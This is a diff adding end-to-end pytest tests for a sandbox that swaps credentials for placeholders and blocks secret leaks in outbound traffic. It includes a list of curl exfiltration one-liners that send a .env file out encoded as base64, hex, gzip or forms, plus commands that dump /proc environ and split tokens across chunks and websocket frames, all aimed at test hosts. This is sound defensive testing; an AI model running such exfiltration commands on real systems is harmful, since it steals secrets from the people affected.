@@ -1,0 +1,165 @@
+"""Credentials stay outside the jail, and other secrets stay inside."""
+
+import json
+import re
+
+import pytest
+
+from tests.e2e.test_gateway import OPEN, WEBSOCKET
+from tests.e2e.test_review import TOKEN
+from tests.harness import children, until
+from tests.sites import REAL
+
+PASSWORD = "c0rrect/h0rse+b4ttery"
+SITE = "https://a.example.test"
+
+
+def holds_the_key(top):
+    return [path for path in top.rglob("*") if path.is_file() and REAL[8:].encode() in path.read_bytes()]
+
+
+def test_the_host_gets_the_key_and_the_jail_never_does(box, sites):
+    script = (
+        f'echo $KEY; for path in whoami spell gzip; do curl -si --compressed -H "Authorization: Bearer $KEY" {SITE}/$path; done;'
+        f'curl -si -u "me:$KEY" {SITE}/whoami; env; cat /proc/[0-9]*/environ; env >env.txt'
+    )
+    out = box.sh(script, *sites.credential(env={"pass": ["KEY", "COPY"]}), env={"COPY": f"x{REAL}"}).stdout
+    placeholder = out.split()[0]
+    assert re.fullmatch(r"sk-test-\w+", placeholder) and len(placeholder) == len(REAL)
+    assert [headers["Authorization"] for _, _, headers in sites.secure.requests[:3]] == [f"Bearer {REAL}"] * 3
+    assert out.count(f"Bearer {placeholder}") == 3 and f"me:{placeholder}" in out and "compressed its response" in out
+    assert REAL not in out and sites.secure.requests[3][2]["Authorization"] not in out
+    assert not holds_the_key(box.home) and not box.events("alert", kind="credential") and not box.events("prompt")
+    assert box.sh("echo $KEY", *sites.credential()).stdout.strip() != placeholder
+
+
+def test_inits_memory_has_no_key(box, sites):
+    box.start("read x", *sites.credential())
+    init = children(box.supervisor())["fumehood-init"]
+    try:
+        memory, maps = open(f"/proc/{init}/mem", "rb"), open(f"/proc/{init}/maps").readlines()
+    except PermissionError:
+        # Not even its own user may look, so nothing in the jail can.
+        assert box("exec", "cat", "/proc/1/environ", status=1).stdout == ""
+        return
+    for start, end in ((int(x, 16) for x in line.split()[0].split("-")) for line in maps if " rw" in line):
+        memory.seek(start)
+        assert REAL.encode() not in memory.read(end - start)
+
+
+@pytest.mark.parametrize("url", ["https://b.example.test", "http://a.example.test"])
+def test_a_placeholder_sent_elsewhere_stays_one_and_raises_an_alert(box, sites, url):
+    box.sh(f'curl -s -H "Authorization: $KEY" {url}', *sites.credential(inspect=["*"]))
+    seen = sites.secure.bytes + sites.plain.bytes
+    assert b"sk-test-" in seen and REAL.encode() not in seen
+    assert "KEY was sent to" in box.events("alert", kind="credential", severity="high")[0]["message"]
+
+
+def test_only_headers_get_the_key(box, sites):
+    box.sh(f'curl -s -d "k=$KEY" "{SITE}/?k=$KEY"', *sites.credential())
+    assert sites.secure.bytes.count(b"sk-test-") == 2 and REAL.encode() not in sites.secure.bytes
+
+
+@pytest.mark.parametrize(
+    "source", [{"file": "~/token", "refresh": "1s"}, {"command": "cat token"}], ids=["timer", "401"]
+)
+def test_files_and_commands_are_refreshed(box, sites, source):
+    def sent():
+        box("exec", "sh", "-c", f'curl -s -H "Authorization: $KEY" {SITE}/expired')
+        return sites.secure.requests[-1][2]["Authorization"]
+
+    box.write({"token": "first-token-value\n"}, box.home)
+    box.start("read x", *sites.credential(**source))
+    assert sent() == "first-token-value"
+    box.write({"token": "second-and-longer-token-value\n"}, box.home)
+    until(lambda: sent() == "second-and-longer-token-value")
+    assert "longer" not in box("exec", "sh", "-c", f'curl -si -H "Authorization: $KEY" {SITE}/whoami').stdout
+
+
+def test_a_credential_that_is_unset_or_fails_is_left_out(box):
+    credentials = [{"env": "A", "hosts": ["a.test"]}, {"env": "B", "command": "exit 3", "hosts": ["a.test"]}]
+    done = box.sh(
+        "echo $A$B", *box.profile(json.dumps({"credentials": credentials, "env": {"pass": ["B"]}})), env={"B": REAL}
+    )
+    assert done.stdout == "\n" and "B is left out: its command ended with status 3" in done.stderr
+
+
+def test_a_repository_cannot_name_credentials_or_ports(box):
+    box.commit(
+        {
+            ".fumehood.yaml": f"credentials: [{{env: A, command: touch {box.top}/ran, hosts: [a.test]}}]\nnetwork: {{publish: [8123]}}"
+        }
+    )
+    box.sh("true")
+    assert not (box.top / "ran").exists() and not box.events("publish")
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "{env: A}",
+        "{env: A, hosts: ['*']}",
+        "{env: A, hosts: [a.test], file: x}",
+        "{env: A, hosts: [a.test], refresh: soon}",
+    ],
+)
+def test_a_bad_credential_names_its_line(box, text):
+    assert "profile.yaml:2" in box("run", *box.profile(f"credentials:\n- {text}"), "true", status=125).stderr
+
+
+SENDERS = {
+    "plain": "curl --data-binary @.env",
+    "base64": "(printf x; cat .env) | base64 | curl --data-binary @-",
+    "hex": "od -An -tx1 .env | curl --data-binary @-",
+    "url": "curl --data-urlencode x@.env",
+    "query": "curl -G --data-urlencode x@.env",
+    "header": 'curl -H "X: $(base64 -w0 .env)"',
+    "gzip": "(seq 90000; cat .env) | gzip | curl --data-binary @-",
+    "gzip in base64": "gzip <.env | base64 | curl --data-binary @-",
+    "gzip in a form": "gzip <.env | curl -F f=@-",
+}
+
+
+@pytest.mark.parametrize("secret", [PASSWORD, TOKEN], ids=["value", "pattern"])
+@pytest.mark.parametrize("how", SENDERS)
+def test_a_secret_is_found_however_it_is_sent(box, sites, how, secret):
+    box.write({".env": f"DB_PASS='{secret}'\n" if secret == PASSWORD else f"just {secret}\n"})
+    done = box.sh(f"{SENDERS[how]} -s {SITE}/; curl -s -d fine {SITE}/", *sites.profile(inspect=["*"]))
+    assert done.stdout.endswith("hello\n") and "not allowed to send a secret" in done.stderr
+    assert box.events("http", verdict="deny")[0]["leak"] == (
+        "DB_PASS of .env" if secret == PASSWORD else "GitHub token"
+    )
+    assert box.events("alert", kind="leak") and secret[:7].encode() not in sites.secure.bytes
+    assert how != "query" or secret[:7] not in str(box.events("http"))
+
+
+def test_no_part_of_a_secret_in_pieces_leaves(box, sites):
+    script = f"""
+import time
+s = tls()
+s.sendall(b"POST / HTTP/1.1\\r\\nHost: a.example.test\\r\\nTransfer-Encoding: chunked\\r\\n\\r\\n")
+for piece in [b"before ", *(b"{TOKEN}"[at:at + 9] for at in range(0, 40, 9)), b" after"]:
+    s.sendall(b"%x\\r\\n%s\\r\\n" % (len(piece), piece)); time.sleep(.1)
+assert b" 403 " in s.recv(999)
+"""
+    box.python(OPEN + script, *sites.profile(inspect=["*"]))
+    assert sites.secure.bytes.endswith(b"before ")
+
+
+def test_a_secret_on_a_websocket_is_stopped(box, sites):
+    script = f"import time; say(b'{TOKEN[:20]}', 1); time.sleep(.2); say(b'{TOKEN[20:]}', 0x80); assert s.recv(999)"
+    box.python(OPEN + WEBSOCKET + script, *sites.profile(inspect=["*"]), status=1)
+    assert box.events("alert", kind="leak") and b"ghp_" not in sites.secure.bytes
+
+
+def test_a_leak_is_held_and_can_be_let_through_for_that_host(box, sites):
+    box.write({"key": TOKEN})
+    client = box.start("for h in a a b; do curl -s -d @key $h.example.test/echo; done", *sites.profile())
+    (prompt,) = box.prompts()
+    terminal = box.terminal("fumehood attach", (80, 24))
+    terminal.see("send a secret (GitHub token) in POST a.example.test:80/echo")
+    assert sites.plain.bytes == b""
+    box("answer", prompt["id"], "allow", "--scope", "session")
+    terminal.answer("b.example.test", "n")
+    assert client.communicate()[0].count(TOKEN) == 2
+    assert TOKEN not in (box.folder() / "journal.jsonl").read_text()
